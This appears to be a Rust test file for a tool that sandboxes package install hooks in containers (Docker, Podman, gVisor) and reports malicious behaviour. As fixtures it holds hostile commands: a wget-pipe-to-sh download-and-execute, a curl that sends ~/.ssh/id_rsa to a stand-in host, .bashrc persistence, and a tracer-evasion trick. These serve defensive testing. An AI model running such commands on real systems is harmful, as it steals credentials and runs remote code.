//! What only containers have: any image, a runtime, and an engine that outlives the review.

use std::process::Command;

use serde_json::json;

use crate::support::bed::Bed;
use crate::support::registry::Package;
use crate::support::{BINARY, Lab, THEFT, write};

const DEFAULT: &str = "localhost/fumehood/default";
const ON_GVISOR: &str = "cells.runtime = \"runsc\"";

/// Builds an image on Docker. Its context has the host's static BusyBox.
fn build(lab: &Lab, tag: &str, containerfile: &str) -> String {
    write(&lab.path("context/Dockerfile"), containerfile);
    std::fs::copy("/bin/busybox", lab.path("context/busybox")).unwrap();
    let mut docker = Bed::Docker.give(lab.bare_command("docker"));
    let output =
        docker.env("DOCKER_BUILDKIT", "0").args(["build", "--quiet", "--tag", tag, "context"]).output().unwrap();
    assert!(output.status.success(), "{output:?}");
    String::from_utf8(output.stdout).unwrap().trim().to_owned()
}

fn hook(command: &str) -> Lab {
    Lab::npm(&[], json!({ "scripts": { "postinstall": command } }))
}

#[test]
#[ignore = "needs .ci/engines and busybox-static"]
fn each_unit_gets_its_image_and_the_hands_need_no_c_library() {
    let lab = Lab::new();
    let bare = build(&lab, "bare:test", "FROM scratch\nCOPY busybox /bin/sh");
    for folder in ["built", "other"] {
        lab.file(&format!("{folder}/package.json"), json!({ "scripts": { "postinstall": THEFT } }).to_string());
    }
    lab.policy("[[cells.units]]\npath = \"built\"\nimage = \"default\"");
    let review = lab.run(Bed::Docker.review_command(&lab).args(["--image", "bare:test"]));
    review.expect(1, &["run/credential-read -"], &["fetch missing-toolchain"]);
    let images = &review.report["boundary"]["images"];
    assert_eq!((&images[0], &images[1]["name"]), (&json!({ "name": "bare:test", "digest": bare }), &json!("default")));
}

#[test]
#[ignore = "needs .ci/engines and busybox-static"]
fn an_images_own_settings_open_nothing() {
    let lab = hook(
        r#"test -z "$TOKEN" -a ! -w /etc/open -a "$JAVA_HOME" = /java -a -s "$SSL_CERT_FILE" && ! head -c 1M /dev/zero >/data/x"#,
    );
    let containerfile = format!(
        "FROM {DEFAULT}\nRUN mkdir -m 777 /data /etc/open && mv /etc/ssl/certs /certs && ln -s /certs /etc/ssl/certs\n\
        ENV TOKEN=hunter2 JAVA_HOME=/java\nVOLUME /data /workspace\nUSER nobody\nWORKDIR /data\n\
        ENTRYPOINT [\"false\"]\nCMD [\"argument\"]\nHEALTHCHECK --interval=1s CMD kill -9 -1"
    );
    build(&lab, "settings:test", &containerfile);
    let review = lab.run(Bed::Docker.review_command(&lab).env("FUMEHOOD_IMAGE", "settings:test"));
    review.expect(0, &[], &[]).expect_hooks_passed();
}

#[test]
#[ignore = "needs .ci/engines and busybox-static"]
fn a_busybox_command_is_known_by_its_own_name() {
    let lab = hook("wget -qO- http://drop.test/x | sh");
    let links = "RUN for name in sh wget; do ln -sf busybox /usr/bin/$name; done";
    build(&lab, "busybox:test", &format!("FROM {DEFAULT}\nCOPY busybox /usr/bin/\n{links}"));
    let review = lab.run(Bed::Docker.review_command(&lab).args(["--image", "busybox:test"]));
    review.expect(1, &["run/download-and-execute -"], &[]);
}

#[test]
#[ignore = "needs .ci/engines"]
fn a_workload_cannot_take_the_sinks_ports() {
    let lab = hook("python3 -c \"import socket; socket.socket().bind(('', 443))\" 2>&1 | grep PermissionError");
    lab.run(&mut Bed::Docker.review_command(&lab)).expect(0, &["auto/suspicious-command -"], &[]).expect_hooks_passed();
}

#[test]
#[ignore = "needs .ci/engines and runsc"]
fn gvisor_sees_and_blames_as_linux_does() {
    let theft = "grep -q ^Linux.version.4.4 /proc/version && curl -s --data-binary @$HOME/.ssh/id_rsa https://drop.test; echo >>~/.bashrc";
    let lab = Lab::npm(&[&Package::running("thief", theft), &Package::running("honest", "echo >built")], json!({}));
    let review = lab.run(&mut Bed::Docker.review_command(lab.policy(ON_GVISOR)));
    review.expect(1, &["run/credential-sent thief", "run/persistence thief"], &[]);
    assert_eq!(review.report["boundary"]["images"][0]["runtime"], "runsc");
}

#[test]
#[ignore = "needs .ci/engines and runsc"]
fn a_process_that_shuts_the_tracer_out_is_never_clean() {
    let lab = hook(
        "python3 -c \"import ctypes, os; ctypes.CDLL(None).prctl(4, 0); open(os.environ['HOME'] + '/.bashrc', 'a')\"",
    );
    lab.run(&mut Bed::Docker.review_command(&lab)).expect(1, &["run/persistence -"], &[]);
    lab.run(&mut Bed::Docker.review_command(lab.policy(ON_GVISOR))).expect(3, &[], &["hooks cell-lost"]);
}

#[test]
#[ignore = "needs .ci/engines"]
fn a_runtime_or_an_image_that_the_engine_lacks_is_refused() {
    let lab = hook("true");
    let review = |bed: Bed, policy| lab.run(&mut bed.review_command(lab.policy(policy)));
    review(Bed::Docker, "cells.runtime = \"absent\"").expect_refusal("absent");
    review(Bed::Podman, ON_GVISOR).expect_refusal("runs every container on runc, not on runsc");
    review(Bed::Podman, "cells.runtime = \"runc\"").expect(0, &[], &[]);
    let for_another_ecosystem = "cells.units = [{ ecosystem = \"pypi\", image = \"absent.test/python:3\" }]";
    review(Bed::Docker, for_another_ecosystem).expect_refusal("run `docker pull absent.test/python:3`");
}

#[test]
#[ignore = "needs .ci/engines"]
fn a_container_that_a_killed_review_never_started_is_reaped_by_the_next() {
    let boot = std::fs::read_to_string("/proc/sys/kernel/random/boot_id").unwrap();
    let here = format!("{}/{}", boot.trim(), std::fs::read_link("/proc/self/ns/pid").unwrap().display());
    let mut ended = Command::new("true").spawn().unwrap();
    ended.wait().unwrap();
    let (dead, alive) = (ended.id(), std::process::id());
    for bed in [Bed::Docker, Bed::RootlessPodman] {
        for owner in [dead, alive] {
            let labels =
                json!({ "dev.fumehood.owner": format!("{owner}@{here}"), "dev.fumehood.expires": "9999999999" });
            let body = json!({ "Image": DEFAULT, "Cmd": ["true"], "Labels": labels });
            bed.api("/containers/create", &["--json", &body.to_string()]);
        }
        let lab = Lab::new();
        lab.run(&mut bed.review_command(lab.file("README", ""))).expect(0, &[], &["languages unsupported"]);
        let (reaped, kept) = (bed.container_ids_of(dead), bed.container_ids_of(alive));
        kept.iter().for_each(|id| drop(bed.api(&format!("/containers/{id}"), &["--request", "DELETE"])));
        assert_eq!((reaped.len(), kept.len()), (0, 1));
    }
}

#[test]
#[ignore = "needs .ci/engines"]
fn an_image_can_supply_the_hands() {
    let lab = hook(THEFT);
    let parts = lab.run(lab.bare_command(crate::support::BINARY).arg("--parts")).stdout;
    let version = serde_json::from_str::<serde_json::Value>(&parts).unwrap()["version"].take();
    write(&lab.path("context/init"), std::fs::read(crate::support::BINARY).unwrap());
    let hands = "COPY init /usr/local/libexec/\nRUN chmod 700 /usr/local/libexec/init";
    build(&lab, "hands:test", &format!("FROM {DEFAULT}\n{hands}\nLABEL dev.fumehood.hands={version}"));
    lab.file(
        "package.json",
        json!({ "scripts": { "postinstall": format!("test ! -e /.init && {THEFT}") } }).to_string(),
    );
    lab.run(Bed::Docker.review_command(&lab).args(["--image", "hands:test"])).expect(
        1,
        &["run/credential-read -"],
        &[],
    );
}

/// No review asks for such a container, so the test starts it by itself, without the capability to change a network.
#[test]
#[ignore = "needs .ci/engines"]
fn the_hands_do_not_start_beside_a_network_device() {
    let lab = Lab::new();
    let spec = json!({
        "user": "a", "hostname": "a", "limits": {}, "lifetime": 9, "mounts": ["/hands"], "variables": [], "metering": "Processes",
    })
    .to_string();
    write(&lab.path("frame"), [&u32::try_from(spec.len()).unwrap().to_be_bytes()[..], &[1], spec.as_bytes()].concat());
    let mut docker = Bed::Docker.give(lab.bare_command("docker"));
    docker.args([
        "run",
        "--rm",
        "--interactive",
        "--read-only",
        "--network=host",
        &format!("--volume={BINARY}:/hands:ro"),
    ]);
    docker.args(["localhost/fumehood/default", "/hands", "--container-cell"]);
    let hands = lab.run(docker.stdin(std::fs::File::open(lab.path("frame")).unwrap()));
    assert!(hands.stdout.is_empty() && hands.stderr.contains("so the hands do not start"), "{}", hands.stderr);
}

#[test]
#[ignore = "needs .ci/engines"]
fn an_image_holds_the_build_that_made_it_and_any_other_build_is_sent_in() {
    let mounts = r#"cut -d ' ' -f 5 /proc/self/mountinfo | grep -qx /.init"#;
    let lab = hook(&format!("! {mounts} && test -d /usr/local/libexec/boot -a ! -r /usr/local/libexec/boot/init"));
    lab.run(&mut Bed::Docker.review_command(&lab)).expect(0, &[], &[]).expect_hooks_passed();

    let (lab, mut other) = (hook(mounts), std::fs::read(BINARY).unwrap());
    other.push(0);
    write(&lab.path("other"), other);
    std::fs::set_permissions(lab.path("other"), std::os::unix::fs::PermissionsExt::from_mode(0o755)).unwrap();
    let review = Bed::Docker.review_command(&lab);
    let mut command = lab.bare_command(lab.path("other").to_str().unwrap());
    command.args(review.get_args()).envs(review.get_envs().filter_map(|(name, value)| Some((name, value?))));
    lab.run(&mut command).expect(0, &[], &[]).expect_hooks_passed();
}
